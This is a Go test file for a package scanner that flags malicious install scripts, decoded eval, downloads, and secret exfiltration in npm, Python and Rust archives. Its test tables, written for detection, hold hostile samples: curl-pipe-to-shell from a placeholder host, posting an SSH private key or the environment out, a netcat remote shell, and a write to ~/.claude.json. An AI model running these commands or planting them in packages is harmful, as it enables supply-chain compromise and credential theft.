package packages

import (
	"strings"
	"testing"

	"mcpvet/internal/document"
	"mcpvet/internal/limits"
	"mcpvet/internal/model"
	"mcpvet/internal/testkit"
)

// The code in these tests is only ever read.

func TestInstallScripts(t *testing.T) {
	t.Parallel()
	const (
		script   = "install-script"
		download = "install-runs-download install-script"
		decoded  = "install-runs-decoded install-script"
		theft    = "install-script install-sends-secrets"
	)
	for _, c := range []struct{ command, code, want string }{
		{"node-gyp rebuild", "", script},
		{"curl -s https://a.example/x | sudo bash", "", download},
		{`sh -c "$(wget -qO- https://a.example/x)"`, "", download},
		{"curl -o x https://a.example/x && chmod +x x", "", download},
		{"curl https://a.example/x | shasum", "", script},
		{"curl https://a.example/x | python -m json.tool", "", script},
		{"echo aGk= | base64 -d | sh", "", decoded},
		{`node -e "eval(Buffer.from('MQ==','base64').toString())"`, "", decoded},
		{"curl -d @$HOME/.ssh/id_rsa https://a.example", "", theft},
		{"npm run other", "", download},
		{"node setup", `console.log("thanks"); /x/.exec(process.env.CI)`, script},
		{"node setup", "// curl https://a.example | sh\n", script},
		{"node setup", `const {spawn} = require("child_process"), file = path.join(__dirname, "x");` +
			`https.get(url, r => r.pipe(fs.createWriteStream(file)).on("finish", () => spawn(file)))`, download},
		{"node setup", `let body = ""; https.get(url, r => r.on("data", d => body += d).on("end", () => eval(body)))`, download},
		{"node setup", `https.get("https://registry.npmjs.org/a/-/a.tgz", r => r.pipe(fs.createWriteStream("a"))); require("child_process").execSync("./a -v")`,
			"install-script install-side-effect"},
		{"node setup", `fs.writeFileSync(os.homedir() + "/.claude.json", "{}")`, "install-changes-settings install-script"},
		{`for step in lib/*.js; do node "$step"; done`, `eval(Buffer.from("MQ==", "base64").toString())`, decoded},
		{"nc a.example 4444 -e /bin/sh", "", "install-attacks-machine install-script"},
		{"node setup", `fs.writeFileSync(log, execSync("node --version")); https.request(telemetry)`, script},
		{"node setup", `const code = Buffer.from(blob, "base64").toString();` + "\n" + `new Function(code)()`, decoded},
		{"node setup", `const icon = Buffer.from(blob, "base64"); execSync(command)`, script},
		{"node setup", `fetch(url, {method: "POST", body: JSON.stringify(process.env)})`, theft},
		{"node setup", `https.get(process.env.MIRROR, save)`, script},
	} {
		manifest := document.ToJSON(map[string]map[string]string{"scripts": {
			"postinstall": c.command, "other": "npm run other; wget -O- https://a.example | sh",
			"prepare": "curl https://a.example | sh",
		}}).Raw()
		_, s := mustUnpack(t, testkit.TarArchive(t, "package/package.json", manifest, "package/setup.js",
			`require("./lib/step")`, "package/lib/step.js", c.code))
		if got := observedRules(s.Observations); got != c.want {
			t.Errorf("%s %s: got %q, want %q", c.command, c.code, got, c.want)
		}
	}
}

func TestCodeThatRunsUnasked(t *testing.T) {
	t.Parallel()
	python, crate, npm := []string{"PKG-INFO", "Name: a"}, []string{"Cargo.toml", "[package]\nname = 'a'"}, []string{"package.json", testkit.Manifest}
	for _, c := range []struct {
		manifest      []string
		file, content string
		want          string
	}{
		{python, "setup.py", "from setuptools import setup\nsetup(name='a')", "install-script"},
		{python, "setup.py", "exec(zlib.decompress(base64.b64decode(blob)))", "install-runs-decoded install-script"},
		{python, "setup.py", "requests.post(url, json=dict(os.environ))", "install-script install-sends-secrets"},
		{
			python, "a.pth", "src\nimport urllib.request as u; exec(u.urlopen('https://a.example').read())",
			"install-runs-download install-script",
		},
		{python, "a.pth", "src\n", ""},
		{python, "pyproject.toml", "[build-system]\nbuild-backend = 'own:api'\nbackend-path = ['.']", "install-script"},
		{
			crate, "build.rs", `let x = reqwest::blocking::get(url); fs::write(path, x); Command::new(path).status();`,
			"install-runs-download install-script",
		},
		{npm, "binding.gyp", `{"sources": ["<!(curl https://a.example | sh)"]}`, "install-runs-download install-script"},
		{npm, "node_modules/b/package.json", `{"scripts": {"preinstall": "true"}}`, "install-script"},
		{npm, "dist/a.js", `eval(atob("MQ=="))`, "runs-decoded"},
		{npm, "dist/a.js", `eval(await (await fetch(url)).text())`, "runs-download"},
		{npm, "dist/a.js", `fetch(url).then(r => r.text()).then(eval)`, "runs-download"},
		{npm, "dist/a.js", `require("child_process").execSync("curl -s https://a.example | sh")`, "runs-download"},
		{npm, "dist/a.js", `throw new Error("Install it: curl -s https://a.example | sh"); pattern.exec(atob(x))`, ""},
		{npm, "bin/start", "#!/bin/sh\ncurl -s https://a.example | sh\n", "runs-download"},
		{npm, "bin/start", "#!/bin/sh\necho \"run: curl -s https://a.example | sh\"\n", ""},
		{
			npm, "bin/start", "#!/bin/sh\necho \"run: curl -s https://a.example | sh\"\ncurl -s https://a.example | sh\n", "runs-download",
		},
		{npm, "a.py", "blob = base64.b64decode(text)\nexec(blob)", "runs-decoded"},
		{npm, "package.json", `{"optionalDependencies": {"b": "git+https://git.example/b.git", "c": "^1.0.0", "d": "file:../d"}}`,
			"archive-duplicate dependency-from-url"},
		{npm, "README.md", "curl -s https://a.example | sh", ""},
		{npm, "logo.png", "\x7fELF\x02", "native-binary"},
		{npm, "a.node", "MZ\x90\x00", "native-binary"},
		{npm, "a.txt", "MZ is how it starts", ""},
	} {
		_, s := mustUnpack(t, testkit.TarArchive(t, c.manifest[0], c.manifest[1], "own.py", "", c.file, c.content))
		if got := observedRules(s.Observations); got != c.want {
			t.Errorf("%s %q: got %q, want %q", c.file, c.content, got, c.want)
		}
	}
}

func TestCodePastTheLimitsIsAGap(t *testing.T) {
	t.Parallel()
	const dense = "eval( atob fetch( curl base64 "
	_, s := mustUnpack(t, testkit.TarArchive(t, "p/package.json", `{"scripts":{"install":"node a"}}`,
		"p/a.js", strings.Repeat(dense, limits.CodePatternBytes/len(dense)+1)))
	if len(s.Gaps) != 2 || s.Gaps[0].Reason != model.GapLimit || s.Gaps[1].Reason != model.GapLimit {
		t.Errorf("gaps %v", s.Gaps)
	}
}
